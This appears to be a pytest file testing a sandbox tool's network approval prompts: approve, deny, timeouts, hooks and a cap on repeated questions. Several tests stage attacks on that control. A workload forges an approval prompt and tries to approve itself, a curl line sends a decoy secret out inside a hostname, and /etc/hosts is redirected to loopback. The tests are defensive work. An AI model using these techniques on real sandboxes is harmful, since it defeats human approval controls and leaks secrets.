"""--ask, approve and deny."""

import re
import time

import pytest
from support.host import finish, wait_until
from support.servers import status_of


def asking(host, web, script, *flags):
    return host.begin("echo ready; " + script, "--ask", "--resolve", f"api.test={web.pin}", *flags)


def question(host):
    (asked,) = wait_until(lambda: host.json("ps")["runs"][0]["questions"], "a question")
    return asked["id"]


@pytest.mark.vm
def test_approved_once_then_denied(host, web):
    process = asking(host, web, status_of(web.url()) * 2 + "read x")
    first = question(host)
    assert f"api.test:{web.port}? `cloche approve {first}" in process.stderr.readline()
    assert web.connections == 0
    assert f"api.test:{web.port} once" in host.cloche("approve", first, "--reason", "fine").stderr
    assert process.stdout.readline() == "200\n"
    assert "approved already" in host.cloche("deny", first, expect=2).stderr
    host.cloche("deny", question(host))
    assert finish(process)[0] == "000\n" and web.connections == 1
    approval, denial = host.show()["interventions"]
    assert (approval["action"], approval["reason"], approval["uid"]) == (
        "approve",
        "fine",
        host.uid,
    )
    assert denial["action"] == "deny"
    assert "no live run" in host.cloche("approve", first, expect=2).stderr


@pytest.mark.parametrize("verb, status", [("approve", "200\n"), ("deny", "000\n")])
def test_answer_for_the_run_is_for_that_port_alone(user, web, verb, status):
    process = asking(user, web, status_of(web.url()) * 3 + status_of("http://api.test:81/"))
    user.cloche(verb, question(user), "--for-run")
    assert [process.stdout.readline() for _ in range(3)] == [status] * 3
    user.cloche("deny", question(user))
    process.wait()
    assert [asked["port"] for asked in user.show()["questions"]] == [web.port, 81]


def test_no_answer_is_a_denial_and_listed_hosts_are_not_asked_about(user, web):
    flags = ["--ask-timeout", "100ms", *web.flags("other.test")]
    script = status_of(web.url()) + status_of(web.url(name="other.test"))
    assert finish(asking(user, web, script + "read x", *flags))[0] == "000\n200\n"
    assert [event["by"] for event in user.show()["interventions"]] == ["timeout"]


def test_approval_does_not_name_an_inward_address(user, web):
    hosts = user.write("../hosts", "127.0.0.1 api.test\n")
    hook = user.write("../hook", "#!/bin/sh\n", 0o755)
    mounts = f"mount --bind {hosts} /etc/hosts"
    result = user.inside(status_of(web.url()), "--ask-hook", hook, mounts=mounts)
    assert "loopback address" in result.stderr and web.connections == 0


def test_question_outlasts_a_pause(user, web):
    flags = ["--ask-timeout", "300ms", "--when", "question then=pause"]
    process = asking(user, web, status_of(web.url()), *flags)
    asked = question(user)
    time.sleep(0.5)
    user.cloche("approve", asked), user.cloche("resume", "last")
    assert process.stdout.readline() == "200\n"


def test_hook_answers(host, web):
    hook = """#!/bin/sh
        case $CLOCHE_HOST in
        api.test) echo for-run it is ours ;;
        slow.test) sleep 100 ;;
        *) exit 1 ;;
        esac
    """
    names = ["api.test", "api.test", "other.test", "slow.test"]
    flags = [f"--resolve={name}={web.pin}" for name in names]
    flags += ["--ask-hook", host.write("../hook", hook, 0o755), "--ask-timeout", "1s"]
    result = host.inside("".join(status_of(web.url(name=name)) for name in names), *flags)
    assert result.stdout.split() == ["200", "200", "000", "000"]
    answers = host.show()["interventions"]
    assert [answer["by"] for answer in answers] == ["hook", "hook", "timeout"]
    assert answers[0]["reason"] == "it is ours"


def test_hook_that_the_workload_could_rewrite_is_refused(user):
    flags = ["--ask-hook", user.write("hook", "#!/bin/sh\n", 0o755), "--changes", "live"]
    assert "could rewrite" in user.inside("true", *flags, expect=125).stderr


def test_workload_can_neither_answer_nor_forge(host, web):
    script = f"""
        echo 'cloche: may it reach good.test:443? `cloche approve 12345678`' >&2
        curl -s {web.url()} & read id
        CLOCHE_HOME={host.state} {host.program} approve $id || echo refused; read x
    """
    process = asking(host, web, script, "--ro", host.program.parent, "--ro", host.folder)
    forged = re.search("approve (.*)`", process.stderr.readline())[1]
    real = question(host)
    host.cloche("approve", forged, expect=2)
    process.stdin.write(real + "\n"), process.stdin.flush()
    assert process.stdout.readline() == "refused\n"
    assert question(host) == real and web.connections == 0
    host.cloche("approve", real)
    assert process.stdout.readline() == "hello\n"


def test_flood_of_questions_is_bounded(user, web):
    code = "import socket; held = [socket.create_connection((f'h{n}.test', 80)) for n in range(16)]"
    code += "\ntry: socket.create_connection(('more.test', 80)).recv(1)\nexcept OSError: pass"
    user.python(code, "--ask")
    shown = user.show()
    assert len(shown["questions"]) == 16 and shown["network"]["denials"] == 17


def test_name_that_holds_a_canary_is_never_asked_about(user):
    user.inside("curl -s $(cat bait).test || true", "--ask", "--decoy", "bait")
    shown = user.show()
    assert not shown["questions"] and shown["network"]["leaks"] == 1
